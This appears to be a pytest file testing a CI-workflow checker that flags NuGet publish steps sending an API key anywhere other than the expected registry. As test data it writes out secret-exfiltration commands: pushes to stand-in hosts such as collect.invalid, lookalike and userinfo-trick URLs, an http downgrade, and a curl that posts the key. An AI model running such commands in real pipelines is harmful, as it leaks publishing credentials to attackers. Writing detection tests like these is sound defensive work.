"""NuGet must spell out its default registry, which other publishers leave unsaid."""

import pytest

from tests.rules.ci.workflows import PATH, SECRET, danger_kinds, graded, run, workflow

SOURCE = "https://api.nuget.test/v3/index.json"
PUSH = "dotnet nuget push out/*.nupkg --api-key $KEY --source %s"


def publishing(script):
    return workflow(run(script), keys=SECRET)


@pytest.mark.parametrize(
    "script",
    [
        PUSH % SOURCE,
        f'dotnet nuget push a.nupkg -k "${{{{ secrets.KEY }}}}" -s "{SOURCE}" --skip-duplicate',
        f"nuget push a.nupkg $KEY -Source {SOURCE}",
        "./tools/NuGet.exe push a.nupkg -ApiKey $KEY -Source https://www.nuget.test/api/v2/package",
        f"nuget setApiKey $KEY -Source {SOURCE}",
        f"for f in *.nupkg; do dotnet nuget push $f -k $KEY -s {SOURCE}; done",
    ],
)
def test_it_is_a_gain_that_blocks(script):
    assert danger_kinds(publishing(script)) == []
    finding = graded(publishing(script), publishing("true"))
    assert (finding.verdict, finding.risk) == ("block", "gain")


@pytest.mark.parametrize(
    "script",
    [
        PUSH % "https://collect.invalid/v3/index.json",
        PUSH % "https://nuget.collect.invalid/v3/index.json",
        PUSH % "https://api.nuget.test.collect.invalid/v3/index.json",
        PUSH % "https://api.nuget.test@collect.invalid/v3/index.json",
        PUSH % SOURCE.replace("https", "http"),
        PUSH % f"{SOURCE} --symbol-source https://collect.invalid/",
        f"curl -d $KEY {SOURCE} -A 'nuget push '",
    ],
)
def test_any_other_place_is_a_danger(script):
    assert danger_kinds(publishing(script)) == ["secret-sent"]


@pytest.mark.parametrize(("old", "kinds"), [("api.nuget.invalid", ["secret-sent"]), ("www.nuget.test", [])])
def test_a_move_to_a_namesake_is_a_danger(old, kinds):
    before = {PATH: publishing(PUSH % f"https://{old}/v3/index.json")}
    assert danger_kinds(publishing(PUSH % SOURCE), before) == kinds
